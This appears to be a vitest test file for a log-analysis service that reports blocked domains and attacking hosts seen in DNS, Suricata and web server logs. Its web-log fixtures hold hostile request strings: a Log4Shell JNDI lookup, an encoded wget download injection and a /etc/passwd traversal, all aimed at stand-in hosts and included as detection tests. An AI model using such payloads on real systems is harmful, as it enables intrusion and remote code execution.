import { readdirSync, readFileSync } from 'node:fs';
import { encode } from 'dns-packet';
import { describe, expect, test } from 'vitest';
import { prefixClock } from '../../src/core/dates.js';
import { wouldSend } from '../support/logs.js';
import { corpus, lacksCorpus } from '../support/needs.js';
import { sensorOf } from '../support/sensors.js';
import { service } from '../support/service.js';
import { eventually } from '../support/world.js';

const dnsmasq = (message) => `Mar  4 09:15:02 pi dnsmasq[812]: ${message}`;
const unbound = (message) => `[1772615702] unbound[812:0] info: ${message}`;
const bind = (message) =>
  `04-Mar-2026 09:15:02.123 rpz: info: client @0x7f 192.168.1.9#5 (me.bad.test): view lan: ${message}`;
const adguard = (QH, Result, answers = []) =>
  JSON.stringify({
    T: '2026-03-04T09:15:02.123456789+01:00',
    QH,
    IP: '192.168.1.9',
    Result,
    Answer: encode({ answers }).toString('base64'),
  });
const eve = (event_type, rest) =>
  JSON.stringify({ timestamp: '2026-03-04T09:15:02.1+0100', event_type, proto: 'TCP', ...rest });

test('only blocks and answers of listed names leave the site, under the listed name', async () => {
  const s = await service();
  await s.add(['bad.test']);
  await eventually(async () => (await s.call('/blocklist.txt')).text).not.toBe('');
  const send = async (lines) => wouldSend(lines, { server: s.url(), token: (await sensorOf(s)).token });

  const blocks = [
    ...[
      'config',
      '/etc/block.hosts',
      'gravity blocked',
      'regex blacklisted',
      'exactly denied',
      'gravity blocked (CNAME)',
    ].map((by) => dnsmasq(`${by} me.bad.test is 0.0.0.0`)),
    dnsmasq('UDP 41 192.168.1.9/53211 blocked upstream with NULL address bad.test is NODATA'),
    dnsmasq('reply bad.test is blocked during CNAME inspection'),
    ...['header', 'answer'].map((part) => dnsmasq(`reply bad.test is blocked due to upstream response (${part})`)),
    ...['NXDOMAIN + no RA', 'known address (IPv4)', '0.0.0.0', '::', 'EDE15'].map((how) =>
      dnsmasq(`blocked upstream with ${how} bad.test is 0.0.0.0`),
    ),
    unbound('bad.test. always_nxdomain 192.168.1.9@5 me.bad.test. A IN'),
    unbound('rpz: applied [z] *.bad.test. rpz-nxdomain 192.168.1.9@5 cloaked.example. A IN'),
    bind('rpz QNAME NXDOMAIN rewrite me.bad.test/A/IN via me.bad.test.z'),
    adguard('me.bad.test', { Reason: 3 }),
    adguard('cloaked.example', { Reason: 3, Rules: [{ Text: '||bad.test^' }] }),
  ];
  const noBlocks = [
    dnsmasq('gravity blocked ad.example is 0.0.0.0'),
    dnsmasq('gravity blocked notbad.test is 0.0.0.0'),
    dnsmasq('query[A] bad.test from 192.168.1.9'),
    dnsmasq('reply bad.test is NXDOMAIN'),
    dnsmasq('special domain bad.test is NXDOMAIN'),
    dnsmasq('query[A] x is y gravity blocked bad.test is 0.0.0.0 from 192.168.1.9'),
    unbound('rpz: applied bad.test. rpz-passthru 192.168.1.9@5 bad.test. A IN'),
    unbound('192.168.1.9 bad.test. A IN NXDOMAIN 0.000000 1 44'),
    bind('rpz QNAME PASSTHRU rewrite me.bad.test/A/IN via x'),
    bind('disabled rpz QNAME NXDOMAIN rewrite me.bad.test/A/IN via x'),
    adguard('bad.test', { Reason: 7, IsFiltered: true }),
  ];
  const answers = [
    ...[
      'reply bad.test is <CNAME>',
      'reply cdn.example is 203.0.113.1',
      'reply other.example is 198.51.100.1',
      'cached bad.test is 10.0.0.1',
    ].map(dnsmasq),
    adguard('bad.test', {}, [{ name: 'bad.test', type: 'A', data: '203.0.113.2' }]),
    '#fields\tts\tanswers\tid.orig_h\tquery',
    '1772615702.1\tcdn.example,203.0.113.3\t192.168.1.9\tBAD.test',
    JSON.stringify({ ts: 1772615702.1, uid: 'C', query: 'bad.test', answers: ['203.0.113.4'] }),
    eve('dns', { dns: { type: 'answer', rrname: 'bad.test', grouped: { A: ['203.0.113.5'] } } }),
    eve('dns', {
      dns: { type: 'response', queries: [{ rrname: 'bad.test' }], answers: [{ rrtype: 'A', rdata: '203.0.113.6' }] },
    }),
  ];
  const sent = await send([...blocks, 'nonsense', '{"broken": }', '\u0000\u00ff', ...noBlocks, ...answers]);
  expect(sent.blocks.reduce((sum, block) => sum + block.count, 0)).toBe(blocks.length);
  expect(sent.answers.flatMap((answer) => answer.ips)).toEqual([1, 2, 3, 4, 5, 6].map((host) => `203.0.113.${host}`));
  expect(sent.text).not.toMatch(/192\.168|me\.bad|example|notbad/);
  expect(sent.lines.unknown).toBe(3);
});

const TROJAN = { signature: 'ET MALWARE X', category: 'A Network Trojan was detected' };
const OUT = { src_ip: '10.0.0.5', src_port: 50000, dest_ip: '203.0.113.7', dest_port: 443 };
const IN = {
  src_ip: '203.0.113.7',
  src_port: 50000,
  dest_ip: '10.0.0.5',
  dest_port: 80,
  http: { hostname: 'victim.example' },
};
test.each([
  ['outbound', { ...OUT, alert: TROJAN, tls: { sni: 'bad.test' } }, [['bad.test', '203.0.113.7', 'malware']]],
  [
    'a reply to it',
    { ...IN, direction: 'to_client', alert: TROJAN, http: { hostname: 'bad.test' } },
    [['bad.test', '203.0.113.7', 'malware']],
  ],
  [
    'a DNS query',
    { ...OUT, dest_port: 53, alert: TROJAN, dns: { queries: [{ rrname: 'bad.test' }] } },
    [['bad.test', undefined, 'malware']],
  ],
  ['a DNS alert with no name', { ...OUT, dest_port: 53, alert: TROJAN }, []],
  [
    'inbound',
    { ...IN, alert: { signature: 'ET EXPLOIT X', category: 'Web Application Attack' } },
    [[undefined, '203.0.113.7', 'exploit']],
  ],
  ['inbound malware', { ...IN, alert: TROJAN }, [[undefined, '203.0.113.7', 'malware']]],
  [
    'an attack from inside',
    { ...OUT, alert: { ...TROJAN, signature: 'ET SCAN Mirai' }, http: { hostname: 'victim.example' } },
    [],
  ],
  ['policy', { ...OUT, alert: { ...TROJAN, signature: 'ET POLICY X' } }, []],
  ['two public addresses', { ...IN, dest_ip: '198.51.100.5', alert: TROJAN }, []],
  ['a named home network', { ...OUT, src_ip: '2001:db8:1::5', alert: TROJAN }, [[undefined, '203.0.113.7', 'malware']]],
])('a Suricata alert: %s', async (_, event, expected) => {
  const { reports } = await wouldSend([eve('alert', event)], { homeNet: ['2001:db8:1::/48'] });
  expect(reports.map(({ domain, ips, type }) => [domain, ips?.[0], type])).toEqual(expected);
});

const visit = (request, referrer = '-', agent = 'Mozilla') =>
  `203.0.113.7 - - [04/Mar/2026:09:15:02 +0100] "GET ${request} HTTP/1.1" 200 5 "${referrer}" "${agent}"`;
const lookup = (text) => `\${${text}}`;
test.each([
  [
    [visit('/', '-', lookup(`${lookup('lower:j')}ndi:ldap://cb.bad.test:1389/a`))],
    ['203.0.113.7 0.8', 'cb.bad.test 0.3'],
  ],
  [[visit('/x?a=%3Bwget%20http%3A%2F%2Fdl.bad.test%2Fa.sh')], ['203.0.113.7 0.8', 'dl.bad.test 0.3']],
  [[visit('/cgi-bin/.%2e/.%2e/.%2e/etc/passwd', 'https://innocent.example/')], ['203.0.113.7 0.8']],
  [
    [
      visit('/search?q=how+to+wget+http://innocent.example/a+and+union+select'),
      visit('/\\x16\\"', 'https://blog.example/'),
    ],
    [],
  ],
  [Array(3).fill(visit('/', 'http://spam.test/')), ['spam.test 0.3']],
  [[visit('/a.css'), ...Array(3).fill(visit('/', 'http://blog.example/'))], []],
  [Array(3).fill(visit('/', 'https://www.google.com/')), []],
  [[visit('/', '-', 'sqlmap/1.7'), visit('/', '-', 'Googlebot')], ['203.0.113.7 0.3']],
])('a web log: %j', async (lines, expected) => {
  const { reports, lines: formats } = await wouldSend(lines);
  expect(reports.map(({ domain, ips, confidence }) => `${domain ?? ips} ${confidence}`)).toEqual(expected);
  expect(formats).toEqual({ 'web access': lines.length });
});

test('a time with no year falls in the right one, across New Year', () => {
  const yearOf = (prefix, now) => new Date(prefixClock(() => now.getTime())(prefix)).getFullYear();
  expect(yearOf('Dec 31 23:59:59 ', new Date(2031, 0, 1, 0, 0, 5))).toBe(2030);
  expect(yearOf('Jan  1 00:00:01 ', new Date(2030, 11, 31, 23, 59, 58))).toBe(2031);
  expect(yearOf('Feb 29 12:00:00 ', new Date(2029, 5, 1))).toBe(2028);
});

describe.skipIf(lacksCorpus())('real logs', () => {
  const real = (name) => wouldSend(readFileSync(corpus(`logs/${name}`), 'utf8'));

  test('every line is understood, and only the infected site has a name worth listing', async () => {
    for (const name of readdirSync(corpus('logs'))) {
      const { lines, reports } = await real(name);
      expect(lines.unknown, name).toBeUndefined();
      expect(
        reports.some((report) => report.domain && report.confidence > 0.3),
        name,
      ).toBe(name.includes('icedid'));
    }
  });

  test("a honeypot's download host and a blog's spam referrers are hints", async () => {
    expect((await real('cowrie-2018-domain-download.json')).reports.filter((report) => report.domain)).toMatchObject([
      { domain: 'mdb7.cn', confidence: 0.3 },
    ]);
    const { reports } = await real('apache-combined-2015-referrer-spam.log');
    expect(
      reports.filter((report) => report.reason === 'referrer spam').map((report) => report.domain.slice(-3)),
    ).toEqual(Array(7).fill('.ru'));
  });
});
